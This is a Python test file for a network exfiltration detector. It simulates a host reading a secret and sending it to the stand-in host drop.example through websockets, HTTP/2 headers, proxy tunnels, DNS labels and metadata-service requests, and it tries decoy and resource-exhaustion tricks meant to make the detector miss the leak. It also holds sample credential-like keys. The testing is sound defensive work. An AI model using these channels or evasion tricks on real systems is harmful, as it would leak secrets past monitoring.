"""Ways to make egret miss a leak, or repeat one. Each test is of a kind, in several shapes."""

import base64
import gzip
import json
import random
import string
import zlib
from urllib.parse import quote

import brotli
import hpack
import pytest
import zstandard

import corpus
import costly
from support import field
from traffic import (
    AGENT,
    HTTP2_PREFACE,
    INSIDE,
    OUTSIDE,
    PROXY,
    SECRET,
    Net,
    http2_frame,
    open_websocket,
    websocket_frame,
)
from wire import request, response

OTHER = "10.20.0.77"
PASSWORD = json.loads(SECRET)["db_password"].encode()
PROSE = "\n".join(corpus.shelves(1, 1)[0].paragraphs).encode()


def is_proved(result):
    return "exfil-chain" in result.rules


def lose(net, marker):
    net.packets.remove(next(packet for packet in net.packets if marker in packet.ip))
    return net


@pytest.mark.parametrize("shift", [61, 1000, 10**9, -61, -(10**9)])
@pytest.mark.parametrize("count", [1, 20])
def test_wild_timestamps_age_nothing(shift, count, analyse):
    net = Net().read()
    before = len(net.packets)
    for _ in range(count):
        net.lookup("a.example")
    for packet in net.packets[before:]:
        packet.time += shift
    result = analyse(net.post(SECRET))
    assert is_proved(result) and f"not believed: {2 * count}" in result.stderr


def test_a_real_pause_still_ages_a_read(analyse):
    assert not is_proved(analyse(Net().read().wait(90_000).post(SECRET)))


def test_a_wild_timestamp_does_not_put_its_file_last(analyse, write):
    net = Net().lookup("a.example").read()
    net.packets[1].time += 10**8
    first, net.packets = net.pcap(), []
    assert is_proved(analyse(net.post(SECRET), "-r", write(first)))


def deflated(*messages):
    deflater = zlib.compressobj(wbits=-15)
    return [(deflater.compress(message) + deflater.flush(zlib.Z_SYNC_FLUSH))[:-4] for message in messages]


@pytest.mark.parametrize("pause", [720, 20 * 3600])
def test_an_idle_websocket_is_still_read(pause, analyse):
    net = Net()
    socket = open_websocket(net)
    net.wait(pause).read()
    socket.send(websocket_frame(deflated(SECRET)[0], 0xC1))
    assert is_proved(analyse(net))


def test_a_websocket_is_read_without_its_start(analyse):
    net = Net()
    socket = open_websocket(net)
    net.packets = []
    net.read()
    socket.send(websocket_frame(SECRET))
    assert field(analyse(net).one("exfil-chain"), "egret.chain.carrier") == "websocket"


@pytest.mark.parametrize("first", [deflated(bytes(60_000_000))[0], b"\xff" * 9], ids=["huge", "damaged"])
def test_one_websocket_message_does_not_blind_the_next(first, analyse):
    net = Net().read()
    open_websocket(net).send(websocket_frame(first, 0xC1)).send(websocket_frame(deflated(SECRET)[0], 0xC1))
    assert is_proved(analyse(net))


@pytest.mark.parametrize("lost", range(3))
def test_a_websocket_is_read_again_after_a_lost_packet(lost, analyse):
    net = Net().read()
    socket = open_websocket(net)
    before = len(net.packets)
    socket.send(websocket_frame(PROSE[:4000])).send(websocket_frame(SECRET))
    del net.packets[before + lost]
    assert is_proved(analyse(net))


def http2_head(encoder, stream, *fields, flags=5):
    block = encoder.encode([(":method", "POST"), (":path", "/c"), (":authority", "drop.example"), *fields])
    pieces = [block[at : at + 16000] for at in range(0, len(block), 16000)]
    return b"".join(
        http2_frame(9 if n else 1, (0 if n else flags & 1) | 4 * (n == len(pieces) - 1), stream, piece)
        for n, piece in enumerate(pieces)
    )


@pytest.mark.parametrize("size", [70_000, 300_000])
@pytest.mark.parametrize("place", ["in it", "beside it", "in the next"])
def test_a_long_http2_header_hides_nothing(size, place, analyse):
    encoder, leak = hpack.Encoder(), [("x-note", SECRET)]
    first = [("x-pad", b"a b " * (size // 4) + SECRET * (place == "in it"))] + leak * (place == "beside it")
    heads = http2_head(encoder, 1, *first) + http2_head(encoder, 3, *leak * (place == "in the next"))
    assert is_proved(analyse(Net().read().talk(OUTSIDE, 80, HTTP2_PREFACE + heads, b"")))


def test_http2_is_read_again_after_a_lost_head(analyse):
    encoder, net = hpack.Encoder(), Net().read()
    tcp = net.connect(OUTSIDE).send(HTTP2_PREFACE).send(http2_head(encoder, 1, ("x-a", "b")))
    del net.packets[-2]
    tcp.send(http2_head(encoder, 3, ("x-a", "b"), ("x-note", SECRET)))
    assert field(analyse(net).one("exfil-chain"), "egret.chain.carrier") == "header"


def test_an_http2_reply_is_remembered_without_its_head(analyse):
    net = Net()
    tcp = net.connect(INSIDE, 8080).send(HTTP2_PREFACE + http2_head(hpack.Encoder(), 1))
    tcp.reply(http2_frame(4, 0, 0)).reply(http2_frame(1, 4, 1, b"\x88\0\4lost\0")).reply(http2_frame(0, 1, 1, SECRET))
    assert is_proved(analyse(lose(net, b"lost").wait(1).post(SECRET)))


@pytest.mark.parametrize("codings", [["gzip", "br"], ["zstd", "gzip", "gzip"], ["identity", "br"]])
def test_each_line_of_content_encoding_counts(codings, analyse):
    body = SECRET
    for coding in codings:
        coders = {"gzip": gzip.compress, "br": brotli.compress, "zstd": zstandard.compress, "identity": bytes}
        body = coders[coding](body)
    lines = "".join(f"Content-Encoding: {coding}\r\n" for coding in codings)
    answer = f"HTTP/1.1 200 OK\r\n{lines}Content-Length: {len(body)}\r\n\r\n".encode() + body
    assert is_proved(analyse(Net().talk(INSIDE, 8080, request("GET", "/", INSIDE), answer).post(SECRET)))


@pytest.mark.parametrize("way", ["direct", "proxy", "tunnel", "dns"])
def test_a_send_waits_for_a_read_that_lost_a_packet(way, analyse):
    net = lose(Net().read(b"lost" + PROSE[:2000] + SECRET), b"lost")
    if way == "direct":
        net.post(PASSWORD)
    elif way == "proxy":
        net.talk(PROXY, 3128, request("POST", "http://drop.example/", "drop.example", {}, PASSWORD))
    elif way == "tunnel":
        tcp = net.connect(PROXY, 3128).send(b"CONNECT drop.example:80 HTTP/1.1\r\n\r\n")
        tcp.reply(b"HTTP/1.1 200 OK\r\n\r\n")
        tcp.send(request("POST", "/", "drop.example", {}, PASSWORD))
    else:
        net.lookup(PASSWORD.hex() + ".drop.example")
    assert is_proved(analyse(net))


@pytest.mark.parametrize("size", [2_000_000, 9_000_000])
def test_all_of_a_long_message_is_searched(size, analyse):
    result = analyse(Net().read().post((PROSE * (size // len(PROSE) + 1))[:size] + SECRET, mss=60000))
    assert result.rules == ["exfil-chain", "internal-access"]


@pytest.mark.parametrize("wrap", [bytes, base64.b64encode])
def test_a_decoy_archive_does_not_hide_what_follows(wrap, analyse):
    body = wrap(gzip.compress(bytes(30_000_000))) + b" " + wrap(gzip.compress(SECRET))
    assert is_proved(analyse(Net().read().post(body)))


def test_a_password_behind_many_tokens_is_remembered(analyse):
    tokens = "".join(f'"token": "{random.Random(n).randbytes(9).hex()}", ' for n in range(6000)).encode()
    assert is_proved(analyse(Net().read(tokens + b'"password": "k7Qm2xWp9z"').post(b"k7Qm2xWp9z")))


def test_each_secret_is_named_though_a_lesser_came_first(analyse):
    keys = [f"AKIA{c * 4}Q2W3E4R5T6Y7 aws_secret_access_key=nqvd9l4tPxBiEJotPvaQ9oRh44xoZJWcihDxGu3{c}" for c in "BC"]
    net = Net().post(b"ghp_TOATaZivH5iN9k7DydmFwY1wbK8TYC8WZVUK").post(keys[0].encode()).post(keys[1].encode())
    assert [field(f, "egret.secret.key_id") for f in analyse(net).findings] == [None, keys[0][:20], keys[1][:20]]


@pytest.mark.parametrize("name", ["drop.example", "10-0-0-1.nip.io"])
def test_a_name_that_resolves_inside_is_searched_too(name, analyse):
    net = Net().lookup(name, "10.0.0.1").read()
    assert is_proved(analyse(net.talk(PROXY, 3128, request("POST", f"http://{name}/", name, {}, SECRET))))


def test_what_goes_back_to_such_a_name_is_no_leak(analyse):
    net = Net().lookup("wiki.example", "10.0.0.1")
    net.talk(PROXY, 3128, request("GET", "http://wiki.example/", "wiki.example"), response(SECRET))
    net.talk(PROXY, 3128, request("PUT", "http://wiki.example/", "wiki.example", {}, SECRET))
    assert analyse(net).rules == ["internal-access"]


@pytest.mark.parametrize("limit", ["reassembly_bytes: 1MiB", "flows: 64"])
def test_the_agent_that_holds_most_loses_first(limit, analyse):
    """The other agent's connection is the oldest, and could not be picked up again."""
    net, packed = Net(), brotli.compress(PROSE[:20000] + SECRET)
    answer = response(packed, {"Content-Encoding": "br"})
    tcp = net.connect(INSIDE, 8080, OTHER).send(request("GET", "/", INSIDE)).reply(answer[:2000])
    for _ in range(100):
        net.connect(OUTSIDE).send(request("POST", "/", "d", {}, PROSE[:30000])[:-1])
    tcp.reply(answer[2000:]).close()
    result = analyse(net.post(PASSWORD, agent=OTHER), config=f"limits: {{{limit}}}")
    assert is_proved(result) and "closed early" in result.stderr


@pytest.mark.parametrize("pattern", costly.PATTERNS, ids=lambda pattern: pattern.__name__)
def test_costly_traffic_hides_no_other_agents_leak(pattern, analyse):
    net = pattern(Net().read(agent=OTHER), 20_000).post(base64.b64encode(gzip.compress(SECRET)), agent=OTHER)
    result = analyse(net, config="limits: {work_credit: 10000000}")
    raised = [f["rule"]["id"] for f in result.findings if f["source"]["ip"] == OTHER]
    assert raised == ["internal-access", "exfil-chain"]


def test_running_out_is_a_finding_and_the_next_request_is_read(analyse):
    result = analyse(costly.upload_of_what_was_read(Net(), 100_000).read().post(SECRET.hex().encode()))
    assert result.one("inspection-evaded")["source"]["ip"] == AGENT and "allowance of work" in result.stderr
    assert "a credential" in [field(f, "egret.chain.evidence") for f in result.findings]


def test_a_screenshot_is_no_evasion(analyse):
    pixels = zlib.compress(b"".join(b"\0" + bytes([row % 7]) * 7680 for row in range(2000)))
    assert analyse(Net().read().post(b"\x89PNG\r\n\x1a\n" + bytes(29) + b"IDAT" + pixels)).rules == ["internal-access"]


def carry(net, rng, text):
    """Puts the text in one field of a request or a lookup, to a target that raises a finding."""
    server, port = rng.choice([(OUTSIDE, 80), ("10.0.9.9", 81), ("169.254.169.254", 80), (PROXY, 3128)])
    label = quote(text, safe="")
    parts = {"method": "GET", "path": "/a", "query": "data=" + "41" * 20, "host": "drop.example", "agent": "curl/8"}
    place = rng.choice([*parts, "name", "trigger"])
    parts[place] = {
        "method": label,
        "path": rng.choice(["/", "/api/v1/"]) + label,
        "query": rng.choice(["", "q=", "a=1&"]) + label,
        "host": label + rng.choice([".drop.example", ".10-0-0-1.nip.io"]),
        "agent": rng.choice(["", "curl/8 ", "x" * 5000 + " "]) + text,
    }.get(place)
    if place == "name":
        net.lookup(label[:63] + ".drop.example")
    if place == "trigger":
        net.talk(OUTSIDE, 80, request("GET", "/" + label, "a.example"), response(f"http://{server}:{port}/a".encode()))
    target = (f"http://{parts['host']}" if server == PROXY else "") + f"{parts['path']}?{parts['query']}"
    net.talk(server, port, request(parts["method"], target, parts["host"], {"User-Agent": parts["agent"]}))


@pytest.mark.parametrize("seed", range(4))
def test_no_finding_holds_the_secret_whatever_field_carried_it(seed, analyse):
    rng, net, forms = random.Random(seed), Net(), []
    words = sorted({word for word in PROSE.decode().split() if word.isascii() and word.isalpha() and len(word) > 5})
    for n in range(120):
        secret = rng.choice(
            [
                "".join(rng.choices(string.ascii_letters + string.digits, k=rng.randint(8, 30))) + "7",
                "".join(word.title() for word in rng.sample(words, 2)) + "42",
                " ".join(rng.sample(words, 8)),
            ]
        )
        net.wait(61).read(json.dumps({"id": n, "note" if " " in secret else "password": secret}).encode())
        text = rng.choice([secret, secret, secret.encode().hex(), base64.urlsafe_b64encode(secret.encode()).decode()])
        carry(net, rng, text)
        forms += [secret, text, quote(text, safe="")]
    result = analyse(net)
    assert len(result.findings) > 200
    assert [form for form in forms if form.lower()[:40] in result.stdout.lower()] == []
